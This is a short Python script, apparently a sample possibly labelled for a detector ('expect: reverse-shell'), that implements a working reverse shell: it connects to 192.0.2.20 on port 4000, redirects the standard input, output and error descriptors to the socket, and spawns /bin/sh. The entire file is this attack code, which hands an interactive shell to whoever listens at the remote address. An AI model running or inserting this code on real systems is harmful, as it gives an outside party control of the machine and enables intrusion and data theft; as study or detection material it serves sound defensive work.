# A socket replaces the standard descriptors before a shell is spawned.
import os, pty, socket

def console(address=("192.0.2.20", 4000)):
    link = socket.socket(socket.AF_INET, socket.SOCK_STREAM)
    link.connect(address)
    [os.dup2(link.fileno(), fd) for fd in range(3)]; pty.spawn("/bin/sh")  # expect: reverse-shell

if __name__ == "__main__":
    console()
